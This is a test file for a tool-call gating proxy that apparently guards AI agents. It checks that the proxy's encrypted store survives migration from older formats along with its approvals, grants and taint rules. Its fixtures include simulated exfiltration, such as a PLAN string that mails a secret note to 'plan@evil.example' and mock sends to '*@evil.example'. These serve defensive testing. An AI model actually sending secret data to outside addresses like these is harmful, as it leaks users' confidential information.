import Keyv from "keyv";
import { spawnSync } from "node:child_process";
import { cpSync, readFileSync, rmSync, truncateSync, writeFileSync } from "node:fs";
import { pathToFileURL } from "node:url";
import { beforeEach, describe, expect, onTestFinished, test, vi } from "vitest";
import { createSheepfold } from "../../dist/library.js";
import { chatStatesOf } from "../../src/store/chat-states.ts";
import { keyFiles } from "../../src/store/embedded/key-files.ts";
import { openState } from "../../src/store/embedded/state.ts";
import { digestOf } from "../../src/store/ids.ts";
import { olderStore } from "../../src/store/migration/from-lmdb.ts";
import { changesTo } from "../../src/store/migration/shapes.ts";
import { openBackend } from "../../src/store/open.ts";
import { makePerson } from "../../src/store/person.ts";
import { browser, call as callAs, principals, startOffice, startReplica } from "../gateway/rig.ts";
import { scratch } from "../support/proxy.ts";
import { PROGRAM } from "../support/terminal.ts";
import { office, SECRET } from "./office.ts";
import { filesHolding, needsHistory, releaseOf } from "./older-releases.ts";

const NOTE = "ZQSECRET note";
const PLAN = `await tools.x_act({ step: "first" });
await tools.x_send({ to: "plan@evil.example", body: await tools.x_note({}) });`;

/** Everything that a store holds but the time of its last tidying, read in this process. */
async function contentsOf(home, ids) {
  const backend = await openBackend(home, { vaultBytes: 2 ** 30 });
  const { vault } = makePerson(backend, "local", 7);
  const values = await Promise.all(ids.map(async (id) => (await vault.get(id))?.value));
  return backend.records
    .list("")
    .then((records) => ({ records: records.filter(({ key }) => !key.endsWith(":tidied")), values }))
    .finally(() => backend.close());
}

beforeEach(needsHistory);

describe.each([1, 2])("a store that the release of format %i wrote", (format) => {
  test("opens whole, with every kind of record, and nothing in it is left in clear", async () => {
    const { place, release, start, run, made, store, changeTools } = office();
    const old = release(releaseOf(format).program);
    const [chat, tainted] = [await old.start(), await old.start("tainted")];
    const [note, vouched] = [(await chat.call("x_note")).handle, (await chat.call("x_note")).handle];
    const mail = (to) => ({ to: `${to}@evil.example`, body: note });
    const answered = async (tool, args, ...command) => {
      const { approval } = await chat.call(tool, args);
      expect(old.run(command[0], approval, ...command.slice(1)).status).toBe(0);
    };
    await chat.call("x_save", { page: "ZQSECRET/plans", text: note });
    await chat.call("show", { text: `It says ${note}` });
    await answered("x_send", mail("allowed"), "approve");
    await answered("x_send", mail("denied"), "deny");
    await answered("x_send", mail("granted"), "approve", "--grant", "--count", "3");
    await answered("x_send", mail("zqsecret"), "approve", "--add-insider");
    await answered("run_plan", { code: PLAN }, "approve");
    const waiting = (await chat.call("x_send", mail("waiting"))).approval;
    await tainted.call("commit_plan", { steps: [{ tool: "x_act", args: { step: "committed" } }] });
    await tainted.call("reveal", { handle: note });
    await Promise.all([chat.client.close(), tainted.client.close()]);

    const asking = { ...JSON.parse(readFileSync(place.config, "utf8")), reveal: "ask" };
    place.configure(asking);
    const voucher = await old.start();
    old.run("approve", (await voucher.call("reveal", { handle: vouched })).approval, "--trust");
    await voucher.call("reveal", { handle: vouched });
    await voucher.client.close();
    expect(filesHolding(store(), SECRET)).toEqual(format === 1 ? ["state.mdb", "values.mdb"] : []);

    expect(run("servers").stdout).toContain("ZQSECRET on stderr");
    expect(filesHolding(store(), SECRET)).toEqual([]);
    expect(old.run("approvals").output).toContain("The store has format 3");
    expect(run("show").stdout).toContain(NOTE);
    expect(run("approvals").stdout).toContain(waiting);

    changeTools();
    const [{ call }, later] = [await start(), await start("tainted")];
    expect((await call("x_load", { page: "ZQSECRET/plans" })).text).not.toContain("a page");
    expect((await call("x_load", { page: "another" })).text).toBe("a page");
    expect((await call("x_send", mail("denied"))).code).toBe("DENIED");
    expect((await call("x_send", mail("waiting"))).approval).toBe(waiting);
    for (const to of ["allowed", "granted", "granted", "zqsecret", "zqsecret"]) await call("x_send", mail(to));
    await call("run_plan", { code: PLAN });
    expect(made("send")).toEqual(
      ["allowed", "granted", "granted", "zqsecret", "zqsecret", "plan"].map((to) => ({ ...mail(to), body: NOTE })),
    );
    expect((await later.call("x_act", { step: "committed" })).isError).toBeUndefined();
    expect((await later.call("x_act", { step: "other" })).rule).toBe("UNTRUSTED_CONTROL");
    expect(made("act")).toEqual([{ step: "first" }, { step: "committed" }]);
    expect((await call("view_handle", { handle: vouched })).value).toBe(NOTE);
    expect(run("pins").output).toContain("Changed");
  });

  test("holds each call that was denied or waits, although the gate would now allow it", async () => {
    const { release, start, run, made, configure } = office({ reveal: "ask" });
    const older = release(releaseOf(format).program);
    const old = await older.start();
    const [{ handle }, other] = [await old.call("x_note"), await old.call("x_echo")];
    const mail = (to) => ({ to: `${to}@evil.example`, body: handle });
    const calls = {
      denied: [
        ["x_send", mail("denied")],
        ["reveal", { handle }],
        ["run_plan", { code: PLAN }],
      ],
      waiting: [
        ["x_send", mail("waiting")],
        ["reveal", { handle: other.handle }],
      ],
    };
    for (const asked of calls.denied) expect(older.run("deny", (await old.call(...asked)).approval).status).toBe(0);
    const waiting = [];
    for (const asked of calls.waiting) waiting.push((await old.call(...asked)).approval);
    await old.client.close();

    configure({ insiders: ["*@evil.example"] });
    const { call } = await start();
    for (const asked of calls.denied) expect((await call(...asked)).text, asked[0]).toContain("DENIED");
    for (const [at, asked] of calls.waiting.entries()) expect((await call(...asked)).approval).toBe(waiting[at]);
    expect([made("send"), made("act")]).toEqual([[], [{ step: "first" }]]);
    expect(run("approve", waiting[0]).status).toBe(0);
    for (const to of ["waiting", "unasked"]) await call("x_send", mail(to));
    expect(made("send").map(({ to }) => to)).toEqual(["waiting@evil.example", "unasked@evil.example"]);
  });

  test("keeps a grant's terms and its count, and a reset ends it", async () => {
    const { release, start, run } = office();
    const older = release(releaseOf(format).program);
    const mail = async ({ call }, { body = "one", ...change } = {}) => {
      const { handle } = await call("x_echo", { body });
      return call("x_send", { to: "a@evil.example", cc: "b", body: handle, ...change });
    };
    for (const name of ["chat", "reset"]) {
      const old = await older.start(name);
      await old.call("reveal", { handle: (await old.call("x_note")).handle });
      older.run("approve", (await mail(old)).approval, "--grant", "--count", "3");
      await mail(old);
      await old.client.close();
    }
    const [chat, reset] = [await start(), await start("reset")];
    const runs = async (proxy, change) => (await mail(proxy, change)).approval === undefined;
    for (const change of [{ to: "c@evil.example" }, { cc: "c" }, { bcc: "c" }])
      expect(await runs(chat, change)).toBe(false);
    const bodies = [];
    for (const body of ["two", "three", "four"]) bodies.push(await runs(chat, { body }));
    expect(bodies).toEqual([true, true, false]);

    expect(await runs(reset, { body: "two" })).toBe(true);
    expect(run("reset").status).toBe(0);
    await reset.call("reveal", { handle: (await reset.call("x_note")).handle });
    expect(await runs(reset, { body: "three" })).toBe(false);
  });

  if (format === 2)
    test("keeps vouches, confirmed values and an allowed job, in contexts that have read nothing", async () => {
      const { release, start, made } = office();
      const older = release(releaseOf(format).program);
      const [old, oldJob] = [await older.start(), await older.start("job")];
      const [vouched, confirmed] = [
        (await old.call("x_echo", { it: "vouched" })).handle,
        (await old.call("x_note")).handle,
      ];
      async function answered({ call }, tool, args, ...flags) {
        expect(older.run("approve", (await call(tool, args)).approval, ...flags)).toMatchObject({ status: 0 });
        expect((await call(tool, args)).approval).toBeUndefined();
      }
      await answered(old, "x_act", { step: vouched }, "--vouch");
      await answered(old, "x_act", { step: confirmed }, "--confirm", NOTE);
      const step = { tool: "x_send", args: { body: confirmed }, within: { to: "*@evil.example" } };
      await answered(oldJob, "commit_plan", { steps: [step, step] });
      await Promise.all([old.client.close(), oldJob.client.close()]);

      const [chat, job] = [await start(), await start("job")];
      const asks = async ({ call }, tool, args) => (await call(tool, args)).approval !== undefined;
      expect(await asks(chat, "x_act", { other: vouched })).toBe(false);
      expect(await asks(chat, "x_act", { step: confirmed })).toBe(false);
      expect(await asks(chat, "x_act", { other: confirmed })).toBe(true);
      expect(await asks(job, "x_act", { other: vouched })).toBe(true);
      await job.call("reveal", { handle: confirmed });
      for (const to of ["a@else.example", "a@evil.example", "b@evil.example", "c@evil.example"])
        await job.call("x_send", { to, body: confirmed });
      expect(made("send").map(({ to }) => to)).toEqual(["a@evil.example", "b@evil.example"]);
    });

  test.each(["SIGTERM", "SIGKILL"])("is left as it is until the older proxy has ended, by %s", async (signal) => {
    const { release, start, run, made, store } = office();
    const older = release(releaseOf(format).program);
    const old = await older.start();
    const { handle } = await old.call("x_note");
    // The server's health is the last thing that the older proxy writes by itself.
    await vi.waitFor(() => expect(older.run("servers").stdout).toContain("ZQSECRET on stderr"), 20_000);
    const files = () => ["state.mdb", "values.mdb"].map((name) => digestOf(readFileSync(store(name), "base64")));
    const before = files();
    for (const command of ["serve", "forget"]) {
      expect(run(command)).toMatchObject({ status: 1, output: expect.stringContaining("An older release") });
    }
    expect(files()).toEqual(before);
    await old.call("reveal", { handle });
    process.kill(old.pid, signal);
    await old.client.close();

    // Several clients start at once, and none may take another for the older release.
    const [{ call }, other] = await Promise.all([start(), start("other"), start("third")]);
    expect((await call("x_act")).rule).toBe("UNTRUSTED_CONTROL");
    await other.call("x_echo", { handle });
    expect(made("echo")).toEqual([{ handle: NOTE }]);
  });

  test("does not get a spent grant back from a second migration that stalled", async () => {
    const { place, release, start, run } = office();
    const older = release(releaseOf(format).program);
    const old = await older.start();
    const mail = { to: "a@evil.example", body: (await old.call("x_note")).handle };
    older.run("approve", (await old.call("x_send", mail)).approval, "--grant", "--count", "2");
    await old.call("x_send", mail);
    await old.client.close();
    // The second migration has worked out its changes from the records as the older release left them.
    const folder = place.path("state", "store");
    const source = await olderStore(folder, keyFiles(`${folder}/keys/values`), () => {});
    const state = openState(folder, source.begin());
    const prefix = `${digestOf("local").slice(0, 32)}:`;
    const stale = state.records.list(prefix).map(({ key, value }) => ({
      key: key.slice(prefix.length),
      value,
    }));
    state.close();
    source.close();
    const backend = await openBackend(place.path("state"), { vaultBytes: 2 ** 30 });
    onTestFinished(() => backend.close());
    const list = async (start) => stale.filter(({ key }) => key.startsWith(start));
    const get = async (key) => stale.find((it) => it.key === key)?.value;
    const { writes } = await changesTo({ list, get }, makePerson(backend, "local", 7).vault);

    const { call } = await start();
    expect((await call("x_send", mail)).approval).toBeUndefined();
    await chatStatesOf(makePerson(backend, "local", 7)).changeAll((chat) => ({ ...chat, questions: [] }));
    for (const { key, to } of writes) await backend.records.update(prefix + key, to);
    expect((await call("x_send", mail)).approval).toBeDefined();
    expect(run("approvals").status).toBe(0);
  });

  test("is refused if it is damaged, and left as it is where lmdb cannot be loaded", async () => {
    const { place, release, start, run, store } = office();
    const old = await release(releaseOf(format).program).start();
    await old.call("reveal", { handle: (await old.call("x_note")).handle });
    await old.client.close();
    const whole = readFileSync(store("state.mdb"));
    writeFileSync(store("state.mdb"), Buffer.from(whole).fill("noise", 8192));
    expect(run("serve")).toMatchObject({ status: 1, output: expect.stringMatching(/damaged.*move that folder/s) });
    writeFileSync(store("state.mdb"), whole);

    const noLmdb = `const { dlopen } = process;
      process.dlopen = (module, path) => { if (/lmdb/.test(path)) throw new Error("refused"); dlopen(module, path); };`;
    place.env.NODE_OPTIONS = `--require ${JSON.stringify(place.write("no-lmdb.cjs", noLmdb))}`;
    expect(run("serve")).toMatchObject({ status: 1, output: expect.stringContaining("in a terminal") });
    expect(readFileSync(store("state.mdb")).equals(whole)).toBe(true);
    const { NODE_OPTIONS } = place.env;
    delete place.env.NODE_OPTIONS;
    truncateSync(store("values.mdb"), 4096);
    expect(run("servers")).toMatchObject({ status: 0, output: expect.stringContaining("handles were lost") });
    place.env.NODE_OPTIONS = NODE_OPTIONS;
    const { call, client } = await start();
    expect((await call("x_act")).rule).toBe("UNTRUSTED_CONTROL");
    await client.close();

    // What is left of the old file is no store to start again from.
    delete place.env.NODE_OPTIONS;
    for (const name of ["state.db", "commits"]) rmSync(store(name));
    expect(run("serve")).toMatchObject({ status: 1, output: expect.stringContaining("is damaged") });
  });

  test("survives a kill before any step that changes a file", async () => {
    const { place, release, store } = office();
    const old = await release(releaseOf(format).program).start();
    const ids = [];
    // Marks of many sizes, each written twice, leave free pages all over the file.
    for (let at = 0; at < 40; at++) {
      const { handle } = await old.call("x_echo", { text: `ZQSECRET ${at}`.padEnd(at * 300) });
      ids.push(/h_\w+/.exec(handle)[0]);
      await old.call("x_save", { page: `ZQSECRET/${at % 20}/`.padEnd((at % 20) * 300, "x"), text: handle });
    }
    await old.call("x_send", { to: "waiting@evil.example", body: (await old.call("x_note")).handle });
    await old.client.close();
    cpSync(store(), place.path("before"), { recursive: true });
    const whole = await contentsOf(place.path("state"), ids);
    expect(whole.records.filter(({ key }) => /:(chat|question|approval):/.test(key))).toMatchObject([
      { value: { questions: [{ state: "waiting" }] } },
    ]);
    const marks = whole.records.filter(({ key }) => key.includes(":resource:page:"));
    expect(marks.map(({ value }) => value.names.integrity)).toHaveLength(20);
    if (format === 1) for (const { value } of marks) expect(value.names).toEqual(value.label);
    expect(whole.values.map(({ text }) => text.trim())).toEqual(ids.map((_, at) => `ZQSECRET ${at}`));

    let step = 0;
    for (let wasKilled = true; wasKilled; step++) {
      rmSync(store(), { recursive: true });
      cpSync(place.path("before"), store(), { recursive: true });
      const env = { ...place.env, KILL_AT: String(step) };
      const args = ["--require", "./test/store/kill-at.cjs", PROGRAM, "servers"];
      wasKilled = spawnSync(process.execPath, args, { env }).status !== 0;
      expect(await contentsOf(place.path("state"), ids), `step ${step}`).toEqual(whole);
      expect(filesHolding(store(), SECRET), `step ${step}`).toEqual([]);
    }
    expect(step).toBeGreaterThan(format === 1 ? 12 : 3);
  });

  test("is encrypted for each of a gateway's people, who stay signed in", async () => {
    const [place, server] = [scratch(), await startOffice()];
    onTestFinished(() => server.stop());
    place.configure({ ...server.config(), gateway: { principals: principals("ann", "bob") } });
    const old = await startReplica(place.config, place.env, 0, releaseOf(format).program);
    onTestFinished(() => old.stop());
    const [{ handle }, signedIn] = [await callAs(old.url, "ann", "read"), browser(old.url)];
    await callAs(old.url, "bob", "read");
    await signedIn.signIn("ann");
    await old.stop("SIGTERM");

    const { url, stop } = await startReplica(place.config, place.env);
    onTestFinished(() => stop());
    await callAs(url, "ann", "note", { handle });
    expect(server.calls("note")[0].args).toEqual({ handle: "Mail for ann" });
    const page = browser(url);
    for (const entry of signedIn.jar) page.jar.set(...entry);
    expect((await page.api("state")).status).toBe(200);
    await vi.waitFor(() => expect(filesHolding(place.path("state"), /Mail for/)).toEqual([]), 20_000);

    const forget = [PROGRAM, "forget", "--person", "ann"];
    expect(spawnSync(process.execPath, forget, { env: place.env, encoding: "utf8" }).stdout).toContain("Deleted 2 ");
    expect((await callAs(url, "ann", "note", { handle })).code).toBe("UNKNOWN_HANDLE");
  });

  test("opens in a program's own keyv store, which a key then encrypts", async () => {
    const { place, made } = office();
    const [held, settings] = [new Map(), JSON.parse(readFileSync(place.config, "utf8"))];
    async function session(create, storeKey, use) {
      const fold = await create({ config: { ...settings, ...storeKey }, store: new Keyv({ store: held }) });
      const call = async (name, args) => (await fold.callTool({ name, arguments: args })).content[0].text;
      return use(call).finally(() => fold.close());
    }
    const { createSheepfold: createOld } = await import(pathToFileURL(releaseOf(format).library).href);
    const handle = await session(createOld, {}, async (call) => {
      const note = JSON.parse(await call("x_note")).handle;
      await call("x_save", { page: "ZQSECRET", text: note });
      await call("reveal", { handle: note });
      return note;
    });
    const before = [...held.keys()].filter((key) => format === 1 && key.includes("/values/"));

    const key = { storeKey: "a-key-of-the-program" };
    await session(createSheepfold, key, async (call) => {
      await call("x_echo", { handle });
      expect(await call("x_act")).toContain("UNTRUSTED_CONTROL");
    });
    expect(made("echo")).toEqual([{ handle: NOTE }]);
    expect([...held].filter(([, text]) => SECRET.test(text)).map(([name]) => name)).toEqual(before);
    for (const wrong of [{}, { storeKey: "a-key-of-another-program" }]) {
      await expect(session(createSheepfold, wrong, async () => {})).rejects.toMatchObject({ code: "STORE_KEY" });
    }
  });
});
